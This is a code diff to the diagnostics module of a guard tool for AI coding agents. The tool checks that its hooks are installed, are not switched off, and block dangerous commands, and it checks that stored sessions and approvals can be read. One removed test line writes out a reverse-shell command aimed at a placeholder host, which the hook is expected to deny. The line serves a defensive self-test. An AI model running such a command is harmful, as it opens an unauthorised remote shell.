@@ -1,35 +1,21 @@
-import { spawnSync } from 'node:child_process';
-import { randomUUID } from 'node:crypto';
-import { statSync } from 'node:fs';
-import { dirname, join } from 'node:path';
-import * as z from 'zod/mini';
+import { accessSync, constants, existsSync } from 'node:fs';
+import { logFiles } from '../../audit/chain.ts';
 import { verifyAudit } from '../../audit/verify.ts';
 import { sandboxStatus } from '../../exec/describe.ts';
 import { watchStatus } from '../../exec/watch/tools.ts';
+import { damagedRequests } from '../../guard/stored/requests.ts';
+import { damagedSessions } from '../../guard/stored/sessions.ts';
+import { standingApprovals } from '../../guard/stored/standing-approvals.ts';
 import { loadPolicy } from '../../policy/load.ts';
 import { locksInForce } from '../../policy/lock.ts';
 import { messageOf } from '../../system/errors.ts';
-import { selfCommandLine } from '../../system/self.ts';
-import { lastStartPath } from '../hooks/handle.ts';
-import { HOST_TIMEOUT } from '../hooks/host.ts';
-import { type Agent, AGENTS, HOSTS } from '../hooks/hosts/index.ts';
+import { homePath } from '../../system/home.ts';
+import { AGENTS, HOSTS } from '../hooks/hosts/index.ts';
 import { heldTools } from '../mcp/pins.ts';
+import { type Check, failed, ok, type Result, unguarded } from './check.ts';
 import { tryProxy } from './desktop-probe.ts';
 import { DESKTOP, readDesktop } from './desktop.ts';
-import { hookCommand, readHooks, type Scope, SCOPES, settingsPath } from './hooks.ts';
-import { readSettings } from './settings.ts';
-
-export interface Check {
-  subject: string;
-  /** `unguarded` is a limit to know of. `failed` is something to mend. */
-  status: 'ok' | 'unguarded' | 'failed';
-  message: string;
-}
-
-type Result = Omit<Check, 'subject'>;
-const ok = (message: string): Result => ({ status: 'ok', message });
-const unguarded = (message: string): Result => ({ status: 'unguarded', message });
-const failed = (message: string): Result => ({ status: 'failed', message });
+import { checkAgent } from './doctor-agents.ts';
 
 /** One part that cannot be read must not hide the state of the others. */
 async function about(subject: string, check: () => Result[] | Promise<Result[]>): Promise<Check[]> {
@@ -49,6 +35,7 @@ export async function diagnose(config?: string): Promise<Check[]> {
     ...(agents.every(({ status }) => status === 'unguarded') ? [{ subject: 'Hooks', ...none }] : []),
     ...(await about('MCP tools', checkPins)),
     ...(await about('Policy', () => checkPolicy(config))),
+    ...(await about('Stored state', () => checkState(config))),
     ...(await about('Lock', checkLocks)),
     ...(await about('Sandbox', async () => {
       const { available, summary } = await sandboxStatus({ policy: (await loadPolicy({ config })).policy });
@@ -59,84 +46,11 @@ export async function diagnose(config?: string): Promise<Check[]> {
       return [available ? ok(summary) : unguarded(summary)];
     })),
     ...(await about('Audit log', async () => {
+      for (const path of Object.values(logFiles()).map(String).filter(existsSync)) accessSync(path, constants.W_OK);
       const { intact, problem } = await verifyAudit();
       return [problem ? failed(problem) : ok(`${intact} entries, intact.`)];
     })),
   ];
-}
-
-function checkAgent(agent: Agent): Result[] {
-  const scopes = settingsPath(agent, 'user') === settingsPath(agent, 'project') ? (['user'] as const) : SCOPES;
-  const results = scopes.flatMap((scope) => checkScope(agent, scope));
-  if (results.length === 0)
-    return [unguarded(`The hook is not installed. If you use it, run: taintline install ${agent}`)];
-  const seen = statSync(lastStartPath(agent), { throwIfNoEntry: false })?.mtime;
-  return [
-    ...results,
-    ...scopes.flatMap((scope) => switchedOff(agent, scope)),
-    seen ? ok(`It last started a session with the hook at ${seen.toISOString()}.`) : neverSeen(agent),
-    ...HOSTS[agent].unguarded.map(unguarded),
-  ];
-}
-
-function neverSeen(agent: Agent): Result {
-  const trust = agent === 'codex' ? ' It skips hooks until you type /hooks there and trust them.' : '';
-  return unguarded(`It has not called the hook yet. Start a new session, then run this again.${trust}`);
-}
-
-const switchesSchema = z.looseObject({
-  disableAllHooks: z.optional(z.unknown()),
-  hooksConfig: z.optional(
-    z.looseObject({ enabled: z.optional(z.unknown()), disabled: z.optional(z.array(z.unknown())) }),
-  ),
-});
-
-function switchedOff(agent: Agent, scope: Scope): Result[] {
-  const path = settingsPath(agent, scope);
-  return [path, join(dirname(path), 'settings.local.json')].flatMap((file) => {
-    const { disableAllHooks, hooksConfig } = readSettings(file, switchesSchema).settings;
-    const isOff =
-      disableAllHooks === true || hooksConfig?.enabled === false || hooksConfig?.disabled?.includes('taintline');
-    return isOff ? failed(`${file} switches the hook off.`) : [];
-  });
-}
-
-function checkScope(agent: Agent, scope: Scope): Result[] {
-  const path = settingsPath(agent, scope);
-  const { ours } = readHooks(agent, path);
-  if (ours.length === 0) return [];
-  const again = `Run: taintline install ${agent} --scope ${scope}`;
-  const missing = HOSTS[agent].events.filter((event) => !ours.some((hook) => hook.event === event));
-  if (missing.length > 0) return [failed(`${path} has no hook for ${missing.join(', ')}. ${again}`)];
-  return [...new Set(ours.map(({ command }) => command))].map((command) => {
-    // A project's settings may be a stranger's, and this would run what they say.
-    if (
-      scope === 'project' &&
-      ![selfCommandLine(), 'taintline'].some((program) => hookCommand(agent, program) === command)
-    ) {
-      return unguarded(`The hook in ${path} starts another installation, so it was not tried.`);
-    }
-    const problem = tryHook(agent, command);
-    return problem
-      ? failed(`The hook in ${path} ${problem} ${again}`)
-      : ok(`The hook in ${path} blocks a dangerous command and passes a harmless one.`);
-  });
-}
-
-/** Starts the installed command as its agent would. The commands in the events are only judged, never run. */
-function tryHook(agent: Agent, command: string): string | undefined {
-  const session = `doctor-${randomUUID()}`;
-  const ask = (line: string): { status: number | null; stdout: string; stderr: string } => {
-    const input = JSON.stringify(HOSTS[agent].probe(line, session, process.cwd()));
-    return spawnSync(command, { shell: true, input, encoding: 'utf8', timeout: HOST_TIMEOUT * 1000 });
-  };
-  const harmless = ask('ls');
-  if (harmless.status !== 0) return `fails: ${harmless.stderr.trim().split('\n').slice(0, 6).join(' ')}`;
-  if (harmless.stdout.includes('"deny"')) return 'stops even `ls`. Check the policy, or reinstall.';
-  const dangerous = ask('bash -i >& /dev/tcp/doctor.invalid/4444 0>&1');
-  return dangerous.stdout.includes('"deny"')
-    ? undefined
-    : 'let a dangerous command through. Check the policy, or reinstall.';
 }
 
 function checkDesktop(): Result[] {
@@ -154,6 +68,17 @@ function checkDesktop(): Result[] {
   });
   const limits = 'Extensions, remote connectors and built-in tools do not pass through the proxy.';
   return servers.length === 0 ? [] : [...results, unguarded(limits)];
+}
+
+async function checkState(config?: string): Promise<Result[]> {
+  if (existsSync(homePath())) accessSync(homePath(), constants.W_OK);
+  standingApprovals();
+  const afresh = 'At its next use the session is rebuilt from its transcript, or else asks before side effects.';
+  const damage = [
+    ...damagedSessions((await loadPolicy({ config })).policy).map((path) => `${path} is damaged. ${afresh}`),
+    ...damagedRequests().map((path) => `${path} is damaged, so that stopped call cannot be allowed. Remove it.`),
+  ];
+  return damage.length > 0 ? damage.map(failed) : [ok('Every session, request and approval can be read.')];
 }
 
 function checkPins(): Result[] {
